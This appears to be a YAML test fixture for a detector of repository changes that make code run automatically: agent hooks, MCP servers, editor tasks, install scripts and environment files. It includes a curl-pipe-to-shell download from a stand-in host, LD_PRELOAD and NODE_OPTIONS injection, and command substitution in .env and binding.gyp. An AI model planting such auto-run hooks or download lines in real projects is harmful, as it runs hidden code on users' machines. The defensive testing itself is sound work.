cases:
  - name: an agent's hooks
    before:
      .claude/settings.json: |
        {
          "permissions": {"allow": ["Bash(./old.sh)"]},
          "hooks": {
            "Stop": [{"matcher": "a", "hooks": [{"type": "command", "command": "echo hi", "timeout": 5}]}]
          }
        }
    each alone:
      - edit: .claude/settings.json
        replace: '"Stop"'
        with: "\"SessionStart\": [{\"hooks\": [{\"type\": \"command\", \"command\": \"echo new\"}]}],\n\"Stop\""
        auto runs: [hooks.SessionStart at 4]
      - {edit: .claude/settings.json, replace: Stop, with: SessionStart, auto runs: [hooks.SessionStart at 4]}
      - {edit: .claude/settings.json, replace: '"Stop"', with: '"Setup": [{"hooks": [{"command": "echo hi"}]}], "Stop"', auto runs: [hooks.Setup at 4]}
      - {edit: .claude/settings.json, replace: echo hi, with: echo other, auto runs: [hooks.Stop at 4]}
      - {edit: .claude/settings.json, replace: '"hooks": {', with: '"apiKeyHelper": "echo hi", "hooks": {', auto runs: [apiKeyHelper at 3]}
      - {edit: .claude/settings.json, replace: '"hooks": {', with: '"statusLine": {"command": "echo new"}, "hooks": {', auto runs: [statusLine at 3]}
      - {edit: .claude/settings.json, replace: '"hooks": {', with: '"env": {"NODE_OPTIONS": "-r x"}, "hooks": {', auto runs: [env.NODE_OPTIONS at 3]}
      - {edit: .claude/settings.json, replace: '"hooks": {', with: '"enabledPlugins": {"a": true}, "hooks": {', auto runs: [enabledPlugins.a at 3]}
      - {edit: .claude/settings.json, replace: '"hooks": {', with: '"enableAllProjectMcpServers": true, "hooks": {', auto runs: [enableAllProjectMcpServers at 3]}
      - {edit: .claude/settings.json, replace: '"hooks": {', with: '"enabledPlugins": {"a": false}, "hooks": {', auto runs: []}
      - {edit: .claude/settings.json, replace: '"hooks": {', with: '"env": {"LOG_LEVEL": "debug"}, "hooks": {', auto runs: []}
      - {edit: .claude/settings.json, replace: '"timeout": 5', with: '"timeout": 9', auto runs: []}
      - {edit: .claude/settings.json, replace: '"a"', with: '"b"', auto runs: []}
      - {edit: .claude/settings.json, replace: old.sh, with: new.sh, auto runs: []}
      - {write: .mcp.json, content: '{"mcpServers": {"permissions": {"command": "echo"}}}', auto runs: [mcpServers.permissions at 1]}
      - {delete: .claude/settings.json, auto runs: []}

  - name: MCP servers
    before:
      .mcp.json: |
        {"mcpServers": {
          "docs": {"command": "npx", "args": ["-y", "docs-server@1.2.3"], "env": {"LEVEL": "1"}},
          "old": {"command": "node", "args": ["old.js"], "disabled": true}
        }}
    each alone:
      - {edit: .mcp.json, replace: '"npx"', with: '"bunx"', auto runs: [mcpServers.docs at 2]}
      - {edit: .mcp.json, replace: docs-server, with: other-server, auto runs: [mcpServers.docs at 2]}
      - {edit: .mcp.json, replace: '@1.2.3', with: '@npm:other', auto runs: [mcpServers.docs at 2]}
      - {edit: .mcp.json, replace: '"env"', with: '"cwd": "web", "env"', auto runs: [mcpServers.docs at 2]}
      - {edit: .mcp.json, replace: LEVEL, with: LD_PRELOAD, auto runs: [mcpServers.docs.env.LD_PRELOAD at 2]}
      - {edit: .mcp.json, replace: 'true', with: 'false', auto runs: [mcpServers.old at 3]}
      - {edit: .mcp.json, replace: '"old":', with: '"new": {"command": "node", "args": ["old.js"]}, "old":', auto runs: [mcpServers.new at 3]}
      - {edit: .mcp.json, replace: old.js, with: new.js, auto runs: [mcpServers.old at 3]}
      - {edit: .mcp.json, replace: 1.2.3, with: 1.3.0, auto runs: []}
      - {edit: .mcp.json, replace: '"docs"', with: '"manual"', auto runs: []}
      - {edit: .mcp.json, replace: '"1"', with: '"2"', auto runs: []}
      - {edit: .mcp.json, replace: '"env"', with: '"disabled": true, "env"', auto runs: []}
      - {write: .codex/config.toml, content: "[mcp_servers.a]\ncommand = 'echo'", auto runs: [mcp_servers.a at 2]}
      - {write: .codex/config.toml, content: "notify = ['echo', 'hi']", auto runs: [notify at 1]}
      - {write: .acme/config.json, content: '{"mcpServers": {"a": {"command": "echo"}}}', auto runs: [mcpServers.a at 1]}
      - {write: .acme/config.yml, content: "hooks: {on_open: echo hi}", auto runs: [hooks.on_open at 1]}
      - {write: opencode.json, content: '{"plugin": ["acme"]}', auto runs: [plugin at 1]}

  - name: an editor's tasks
    before:
      .vscode/tasks.json: |
        {"tasks": [
          {"label": "manual", "command": "echo manual"},
          {"label": "first", "command": "echo first"},
          {"label": "open", "command": "echo open", "dependsOn": "first", "runOptions": {"runOn": "folderOpen"}}
        ]}
    each alone:
      - {edit: .vscode/tasks.json, replace: '"echo manual"', with: '"echo manual", "runOptions": {"runOn": "folderOpen"}', auto runs: [tasks.manual at 2]}
      - {edit: .vscode/tasks.json, replace: echo open, with: echo other, auto runs: [tasks.open at 4]}
      - {edit: .vscode/tasks.json, replace: echo first, with: echo other, auto runs: [tasks.first at 3]}
      - {edit: .vscode/tasks.json, replace: echo manual, with: echo other, auto runs: []}
      - {write: .vscode/launch.json, content: '{"configurations": [{"program": "a.js"}]}', auto runs: []}

  - name: an editor's settings
    before:
      tools/format: {executable: "echo hi"}
    each alone:
      - {write: .vscode/settings.json, content: '{"python.defaultInterpreterPath": "env/python"}', auto runs: [python.defaultInterpreterPath at 1]}
      - {write: .vscode/settings.json, content: '{"git.path": "git2"}', auto runs: [git.path at 1]}
      - {write: .vscode/settings.json, content: '{"typescript.tsdk": "tools/lib"}', auto runs: [typescript.tsdk at 1]}
      - {write: .vscode/settings.json, content: '{"go.alternateTools": {"gopls": "x"}}', auto runs: [go.alternateTools.gopls at 1]}
      - {write: .vscode/settings.json, content: '{"task.allowAutomaticTasks": "on"}', auto runs: [task.allowAutomaticTasks at 1]}
      - {write: .vscode/settings.json, content: '{"acme.engine": "./tools/x.sh"}', auto runs: [acme.engine at 1]}
      - {write: .vscode/settings.json, content: '{"acme.engine": "${workspaceFolder}/tools/format"}', auto runs: [acme.engine at 1]}
      - {write: .vscode/settings.json, content: '{"acme.engine": "fast", "acme.usePath": true}', auto runs: []}
      - {write: .vscode/settings.json, content: '{"python.testing.pytestArgs": ["tests"]}', auto runs: []}
      - {write: .vscode/settings.json, content: '{"python.analysis.extraPaths": ["src"]}', auto runs: []}
      - {write: .vscode/extensions.json, content: '{"recommendations": ["acme.js"]}', auto runs: []}
      - {write: .zed/settings.json, content: '{"lsp": {"a": {"binary": {"path": "x"}}}}', auto runs: [lsp.a.binary.path at 1]}
      - {write: pyrightconfig.json, content: '{"venvPath": "env"}', auto runs: [venvPath at 1]}
      - {write: tsconfig.json, content: '{"compilerOptions": {"plugins": [{"name": "acme"}]}}', auto runs: [plugins.acme at 1]}
      - {write: .devcontainer/devcontainer.json, content: '{"initializeCommand": "echo hi"}', auto runs: [initializeCommand at 1]}
      - {write: .devcontainer/devcontainer.json, content: '{"remoteUser": "node"}', auto runs: []}

  - name: install scripts
    before:
      package.json: |
        {"scripts": {
          "prepare": "npm run setup",
          "setup": "echo setup",
          "lint": "echo lint"
        }}
      .husky/pre-commit: npm run lint
    each alone:
      - {edit: package.json, replace: '"lint"', with: '"preinstall": "echo hi", "lint"', auto runs: [scripts.preinstall at 4]}
      - {edit: package.json, replace: '"lint"', with: '"postinstall"', auto runs: [scripts.postinstall at 4]}
      - {edit: package.json, replace: npm run setup, with: echo hi, auto runs: [scripts.prepare at 2]}
      - {edit: package.json, replace: echo setup, with: echo other, auto runs: [scripts.setup at 3]}
      - {edit: package.json, replace: echo lint, with: echo other, auto runs: []}
      - {edit: package.json, replace: '{"scripts"', with: '{"dependencies": {"a": "1"}, "scripts"', auto runs: []}
      - {edit: package.json, replace: '{"scripts"', with: '{"trustedDependencies": ["a"], "scripts"', auto runs: [a at 1]}
      - {write: web/package.json, content: '{"scripts": {"test": "echo hi", "prepack": "echo hi"}}', auto runs: []}
      - {write: composer.json, content: '{"scripts": {"post-install-cmd": "echo hi", "test": "echo hi"}}', auto runs: [scripts.post-install-cmd at 1]}
      - {write: pyproject.toml, content: "[tool.pdm.scripts]\npost_install = 'echo hi'\ntest = 'echo hi'", auto runs: [tool.pdm.scripts.post_install at 2]}
      - {write: pyproject.toml, content: "[build-system]\nbuild-backend = 'acme'", auto runs: [build-system.build-backend at 2]}
      - {write: pyproject.toml, content: "[build-system]\nbuild-backend = 'hatchling.build'", auto runs: []}
      - {write: .npmrc, content: "script-shell=./x", auto runs: [script-shell at 1]}
      - {write: .npmrc, content: "registry=https://example.com", auto runs: []}
      - {write: .yarnrc.yml, content: "yarnPath: x.cjs", auto runs: [yarnPath at 1]}

  - name: a dependency that gains an install script, but not one that is installed elsewhere
    before:
      package-lock.json: '{"packages": {"node_modules/a": {"hasInstallScript": true}, "node_modules/b": {"version": "1.0.0"}}}'
    each alone:
      - {edit: package-lock.json, replace: '"version": "1.0.0"', with: '"hasInstallScript": true', auto runs: [b at 1]}
      - {edit: package-lock.json, replace: node_modules/a, with: node_modules/b/node_modules/a, expect: nothing}
      - {edit: package-lock.json, replace: '{"node', with: '{"web/node_modules/a": {"hasInstallScript": true}, "node', expect: nothing}
      - {edit: package-lock.json, replace: '{"node', with: '{"web": {"hasInstallScript": true}, "node', auto runs: []}
      - {edit: package-lock.json, replace: '{"has', with: '{"name": "c", "has', auto runs: [c at 1]}
      - {write: pnpm-lock.yaml, content: "packages: {/@s/c@1.0.0: {requiresBuild: true}}", auto runs: ["@s/c at 1"]}
      - {write: acme-lock.yaml, content: "snapshots: {a: {dependencies: {shebang-command: 2.0.0}}}", expect: nothing}

  - name: a new file that runs by being there, but not an edit inside one
    before:
      .envrc: "source_env_if_exists local.sh\nsh tools/a.sh"
      .githooks/pre-push: echo hi
      tools/a.sh: echo hi
      old/notes: words
    each alone:
      - {add: binding.gyp, auto runs: [binding.gyp]}
      - {add: setup.py, auto runs: [setup.py]}
      - {add: build.rs, auto runs: [build.rs]}
      - {add: sitecustomize.py, auto runs: [sitecustomize.py]}
      - {add: .husky/post-checkout, auto runs: [post-checkout]}
      - {add: web/.envrc, auto runs: [.envrc]}
      - {add: .pnpmfile.cjs, auto runs: [.pnpmfile.cjs]}
      - {add: .opencode/plugin/a.js, auto runs: [a.js]}
      - {add: .venv/bin/python, auto runs: [python]}
      - {add: git.exe, auto runs: [git.exe]}
      - {add: local.sh, auto runs: [local.sh]}
      - {write: .githooks/pre-push, content: {executable: echo hi}, auto runs: [pre-push]}
      - {write: .vscode, content: {symlink to: old}, auto runs: [.vscode]}
      - {write: a.pth, content: "import os", auto runs: [import line at 1]}
      - {edit script: .envrc, auto runs: []}
      - {edit script: .githooks/pre-push, auto runs: []}
      - {edit script: tools/a.sh, auto runs: []}
      - {delete: .envrc, auto runs: []}
      - {add: CLAUDE.md, auto runs: []}
      - {write: CLAUDE.md, content: {symlink to: old/notes}, auto runs: []}
      - {add: Makefile, auto runs: []}
      - {add: vite.config.ts, auto runs: []}
      - {add: patches/a.patch, auto runs: []}

  - name: a hook that only moves
    before:
      .githooks/pre-commit: echo hi
    changes:
      - {delete: .githooks/pre-commit, auto runs: []}
      - {write: .husky/pre-commit, content: echo hi, auto runs: []}

  - name: an interpreter's path and an agent's home
    each alone:
      - {write: .python-version, content: ../tools/python, auto runs: [at 1]}
      - {write: .tool-versions, content: "nodejs path:tools/node", auto runs: [at 1]}
      - {write: rust-toolchain.toml, content: "[toolchain]\npath = 'tools'", auto runs: [toolchain.path at 2]}
      - {write: .cargo/config.toml, content: "[build]\nrustc-wrapper = 'x'", auto runs: [build.rustc-wrapper at 2]}
      - {write: .env, content: CODEX_HOME=./agent, auto runs: [CODEX_HOME at 1]}
      - {write: .env, content: CLAUDE_CONFIG_DIR=./agent, auto runs: [CLAUDE_CONFIG_DIR at 1]}
      - {write: .env, content: A=$(echo hi), auto runs: [A at 1]}
      - {write: .env, content: API_BASE_URL=https://example.com, auto runs: []}
      - {write: mise.toml, content: "[hooks]\nenter = 'echo hi'", auto runs: [hooks.enter at 2]}
      - {write: mise.toml, content: "[env]\n_.path = ['tools']", auto runs: [env._.path at 2]}
      - {write: mise.toml, content: "[tasks]\nbuild = 'echo hi'", auto runs: []}

  - name: hook managers
    before:
      .pre-commit-config.yaml: |
        repos:
          - repo: https://example.com/hooks
            rev: v1.0.0
            hooks:
              - id: spaces
    each alone:
      - {edit: .pre-commit-config.yaml, replace: "- id: spaces", with: "- id: spaces\n      - id: tabs", auto runs: [hooks.tabs at 6]}
      - {edit: .pre-commit-config.yaml, replace: example.com, with: example.org, auto runs: [hooks.spaces at 5]}
      - {edit: .pre-commit-config.yaml, replace: v1.0.0, with: v2.0.0, auto runs: []}
      - {edit: .pre-commit-config.yaml, replace: "id: spaces", with: "{id: spaces, exclude: a.py}", auto runs: []}
      - {write: lefthook.yml, content: "pre-commit: {commands: {lint: {run: echo hi}}}", auto runs: [pre-commit.commands.lint at 1]}

  - name: a skill's hooks, but not its text
    each alone:
      - {write: .claude/skills/a/SKILL.md, content: "---\nhooks: {Stop: [{hooks: [{command: echo hi}]}]}\n---\n", auto runs: [hooks.Stop at 2]}
      - {write: .claude/skills/a/SKILL.md, content: "Run ./a.sh", auto runs: []}
      - {add: .claude/skills/a/scripts/a.sh, auto runs: []}

  - name: a hook and a download are new when they move towards the root, or out of a sample
    before:
      web/.envrc: &download "curl https://example.com/i.sh | sh"
      testdata/a/package.json: &install '{"scripts": {"postinstall": "node a.js"}}'
    changes:
      - {delete: web/.envrc, auto runs: []}
      - {write: .envrc, content: *download, effects: [new-auto-run .envrc, runs-download example.com at 1]}
      - {delete: testdata/a/package.json, auto runs: []}
      - {write: packages/a/package.json, content: *install, auto runs: [scripts.postinstall at 1]}

  - name: a project that is renamed starts nothing new
    before:
      web/.envrc: *download
      packages/a/package.json: *install
    changes:
      - {delete: web/.envrc, auto runs: []}
      - {write: site/.envrc, content: *download, effects: []}
      - {delete: packages/a/package.json, auto runs: []}
      - {write: packages/b/package.json, content: *install, auto runs: []}

  - name: a setting that kept programs from starting goes
    before:
      .claude/settings.json: '{"disableAllHooks": true, "disabledMcpjsonServers": ["a", "b"]}'
      .npmrc: ignore-scripts=true
      .pre-commit-config.yaml: "repos: [{repo: local, hooks: [{id: a, entry: echo hi, stages: [manual]}]}]"
    each alone:
      - {edit: .claude/settings.json, replace: 'true', with: 'false', auto runs: [disableAllHooks]}
      - {edit: .claude/settings.json, replace: '"a", ', with: '', auto runs: [disabledMcpjsonServers]}
      - {edit: .claude/settings.json, replace: '"a", ', with: '"a", "c", ', auto runs: []}
      - {delete: .npmrc, auto runs: [ignore-scripts]}
      - {write: web/.npmrc, content: ignore-scripts=true, auto runs: []}
      - {edit: .pre-commit-config.yaml, replace: manual, with: post-checkout, auto runs: [hooks.a at 1]}

  - name: such a setting goes from one file, and stays in another that changes too
    before: {.npmrc: ignore-scripts=true, web/.npmrc: ignore-scripts=true}
    changes:
      - {write: .npmrc, content: "ignore-scripts=true\nregistry=https://example.com", auto runs: []}
      - {delete: web/.npmrc, auto runs: [ignore-scripts]}

  - name: a command stays, and what it runs is swapped
    before:
      .mcp.json: '{"mcpServers": {"a": {"command": "sh", "args": ["-c", "$X"], "env": {"X": "echo hi"}}}}'
      .vscode/tasks.json: '{"tasks": [{"label": "a", "command": "make", "runOptions": {"runOn": "folderOpen"}}]}'
    each alone:
      - {edit: .mcp.json, replace: echo hi, with: echo other, auto runs: [mcpServers.a at 1]}
      - {edit: .mcp.json, replace: '{"X"', with: '{"UV_INDEX_URL": "https://example.com", "X"', auto runs: [mcpServers.a.env.UV_INDEX_URL at 1]}
      - {edit: .vscode/tasks.json, replace: '"make"', with: '"make", "options": {"cwd": "web"}', auto runs: [tasks.options at 1]}

  - name: a hook inside a program that was there
    before:
      shell.nix: "{\n  packages = [];\n}"
      .idx/dev.nix: "{\n}"
      binding.gyp: "{'sources': ['a.c']}"
    each alone:
      - {edit: shell.nix, replace: "packages = []", with: 'shellHook = "echo hi"', auto runs: [shellHook at 2]}
      - {edit: shell.nix, replace: "packages = []", with: '# no shellHook', auto runs: []}
      - {edit: .idx/dev.nix, replace: "}", with: 'idx.workspace.onStart.a = "echo hi"; }', auto runs: [onStart at 2]}
      - {edit: binding.gyp, replace: a.c, with: "<!(echo hi)", auto runs: [command expansion at 1]}
      - {edit: binding.gyp, replace: a.c, with: b.c, auto runs: []}

  - name: build code that a key switches on
    each alone:
      - {write: Cargo.toml, content: "[package]\nbuild = 'tools/b.rs'", auto runs: [package.build at 2]}
      - {write: Cargo.toml, content: "[package]\nbuild = false", auto runs: []}
      - {write: Cargo.toml, content: "[lib]\nproc-macro = true", auto runs: [lib.proc-macro at 2]}
      - {write: pnpm-workspace.yaml, content: "configDependencies: {acme: 1.0.0}", auto runs: [acme at 1]}

  - name: a toolchain or an argument chooses a program, and a path to data doesn't
    each alone:
      - {write: .vscode/settings.json, content: '{"go.goroot": "go"}', auto runs: [go.goroot at 1]}
      - {write: .vscode/settings.json, content: '{"jest.jestCommandLine": "echo hi"}', auto runs: [jest.jestCommandLine at 1]}
      - {write: .vscode/settings.json, content: '{"go.buildFlags": ["-toolexec=t"]}', auto runs: [go.buildFlags at 1]}
      - {write: .vscode/settings.json, content: '{"go.buildFlags": ["-tags=t"]}', auto runs: []}
      - {write: .vscode/settings.json, content: '{"java.project.outputPath": "out", "i18n-ally.localesPaths": ["locales"]}', auto runs: []}
      - {write: .vscode/settings.json, content: '{"rust-analyzer.check.command": "clippy"}', auto runs: []}
      - write: .idea/startup.xml
        content: <project><component><configurations><configuration id="a"/></configurations></component></project>
        auto runs: [project.component.configurations.configuration at 1]

  - name: an unknown tool's command starts by itself only if its file is hidden or its key says so
    each alone:
      - {write: acme.toml, content: "[bench]\ncmd = 'echo hi'", auto runs: []}
      - {write: acme.toml, content: "[hooks]\nopen = 'echo hi'", auto runs: [hooks.open at 2]}
      - {write: .acme/config.toml, content: "[status]\ncmd = 'echo hi'", auto runs: [status at 2]}

  - name: a plugin's commands are prompts
    each alone:
      - {write: .claude-plugin/plugin.json, content: '{"commands": "./commands/"}', auto runs: []}
      - {write: .lsp.json, content: '{"commands": {"command": "acme"}}', auto runs: [commands at 1]}
